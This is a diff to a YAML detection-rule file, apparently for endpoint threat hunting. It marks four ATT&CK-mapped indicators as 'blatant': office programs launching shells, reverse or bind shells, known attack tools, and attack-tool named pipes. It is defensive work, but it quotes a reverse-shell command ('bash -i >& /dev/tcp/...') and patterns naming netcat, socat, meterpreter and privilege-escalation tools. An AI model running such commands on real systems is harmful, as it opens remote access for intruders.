@@ -4,6 +4,7 @@ indicators:
     says: was started by an office program or a document reader
     attack: T1204.002
     grade: strong
+    blatant: true
     example: {command: cmd /c start x, parent: WINWORD.EXE}
     when:
       - {parent: 'winword|excel|powerpnt|outlook|msaccess|mspub|onenote|visio|eqnedt32|acrord32|acrobat|hh', program: 'cmd|powershell|pwsh|[wc]script|mshta|regsvr32|certutil|bitsadmin|wmic|schtasks|msbuild|curl|calc|installutil|forfiles|bash'}
@@ -148,6 +149,7 @@ indicators:
     says: opened a reverse or bind shell
     attack: T1059.004
     grade: strong
+    blatant: true
     example: bash -i >& /dev/tcp/192.0.2.1/4444 0>&1
     when:
       - command: '/dev/(tcp|udp)/.*(0>&1|<&)|sh -i\b.*/dev/(tcp|udp)|\b(nc(64)?|ncat|netcat)\b.* (-[a-z]*[ec]|--exec|--sh-exec) \S*(sh|cmd|powershell)\b|\bsocat\b.*\b(exec|system):|mkfifo.*\b(nc|openssl|telnet)\b|pty\.spawn|\bpowercat\b'
@@ -164,6 +166,7 @@ indicators:
     says: named a known attack tool or one of its commands
     attack: T1588.002
     grade: strong
+    blatant: true
     example: powershell Invoke-Shellcode
     when:
       - command: 'meterpreter|msfvenom|cobalt ?strike|powersploit|powerup\b|powerview|nishang|poshc2|winpwn|(win|lin)peas|\blinenum|linux-exploit-suggester|privesccheck|\bpspy|seatbelt|sharp(hound|up|view|dump|chrome|dpapi|wmi|sc|roast|ersist|shares|rdp|web|locker|gpo\w*|zerologon)\b|bloodhound|crackmapexec|netexec|impacket|evil-winrm|\b(juicy|rotten|sweet|rogue|god|bad|efs)potato|printspoofer|petitpotam|snaffler|\bkoadic\b|\buacme\b|\bakagi'
@@ -172,6 +175,7 @@ indicators:
     says: opened a named pipe that attack tools use
     attack: T1559
     grade: strong
+    blatant: true
     example: {pipe: '\msagent_4f'}
     when:
       - pipe: '^/(msagent_|msse-\d+-server|postex_|status_[0-9a-f]+$|gruntsvc|paexec|remcom_|csexecsvc|lsadump|cachedump|wceservicepipe)|/pipe/(spoolss|srvsvc)$'
